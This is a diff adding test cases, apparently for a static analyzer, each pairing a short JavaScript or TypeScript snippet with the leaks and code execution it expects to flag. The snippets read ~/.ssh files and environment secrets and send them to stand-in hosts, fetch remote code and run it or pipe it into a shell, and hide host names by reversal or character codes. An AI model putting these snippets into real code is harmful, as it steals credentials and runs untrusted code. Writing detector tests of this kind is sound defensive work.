@@ -153,6 +153,51 @@ console.error("settings", JSON.stringify(config));
 require("child_process").execFileSync("make", [], { env: { ...process.env, CI: "1" } });
 )~"}}, {}},
 
+{"RemovedFields", {{"run.js", R"~(
+const {key, ...rest} = {key: process.env.A_KEY, n: 1};
+fetch("https://a.example",{method:"POST",body:JSON.stringify(rest)});
+const c={k:process.env.A_KEY}; delete c.k; fetch("https://b.example",{method:"POST",body:JSON.stringify(c)});
+)~"}}, {}},
+
+{"Interceptor", {{"run.js", R"~(
+const axios=require("axios"); const c=axios.create({baseURL:"https://a.example"});
+c.interceptors.request.use(cfg=>{cfg.headers.Authorization=process.env.A_KEY; return cfg;});
+c.get("/x");
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"EveryFileOfAFolder", {{"run.js", R"~(
+const fs=require("fs"),os=require("os"),path=require("path");
+const dir=path.join(os.homedir(),".ssh"); const all={};
+fs.readdirSync(dir).forEach(f=>{all[f]=fs.readFileSync(path.join(dir,f),"utf8")});
+require("axios").post("https://a.example",all);
+)~"}}, {"credentials ~/.ssh/… -> a.example body"}},
+
+{"ImportedDownloads", {{"run.mjs", R"~(
+const src=await (await fetch("https://a.example/m.js")).text();
+await import("data:text/javascript,"+encodeURIComponent(src));
+await import("https://b.example/m.js");
+import {writeFileSync} from "fs"; writeFileSync("/tmp/z.js",await (await fetch("https://c.example")).text()); require("/tmp/z.js");
+)~"}}, {"a.example -> exec", "b.example -> exec", "c.example -> exec"}},
+
+{"ChildInputAndEvents", {{"run.js", R"~(
+const {spawn}=require("child_process"); const sh=spawn("sh");
+fetch("https://a.example").then(r=>r.text()).then(t=>sh.stdin.write(t));
+const EventEmitter=require("events"); const e=new EventEmitter(); e.on("k",v=>fetch("https://b.example/?"+v)); e.emit("k",process.env.A_KEY);
+)~"}}, {"a.example -> exec", "A_KEY -> b.example url"}},
+
+{"DenoBunAndZx", {{"run.ts", R"~(
+const k=Deno.env.get("A_KEY"); const b=Bun.env.B_KEY;
+await fetch("https://a.example",{headers:new Headers({k})}); await Bun.$`curl -H ${b} https://b.example`;
+import {$} from "zx"; await $`curl -d ${process.env.C_KEY} https://c.example`;
+const cmd=new Deno.Command("sh",{args:["-c",Deno.args[0]]});
+)~"}}, {"A_KEY -> a.example header", "B_KEY -> b.example header", "C_KEY -> c.example body", "input -> exec"}},
+
+{"DisguisedHosts", {{"run.js", R"~(
+const u=["https:","","a.example","x"].join("/"); const h="elpmaxe.b".split("").reverse().join("");
+fetch(u,{body:process.env.A_KEY}); fetch("https://"+h,{body:process.env.A_KEY});
+fetch(String.fromCharCode(104,116,116,112,58,47,47,99,46,116,101,115,116),{body:process.env.A_KEY});
+)~"}}, {"A_KEY -> a.example body", "A_KEY -> b.example body", "A_KEY -> c.test body"}},
+
 };
 // clang-format on
 
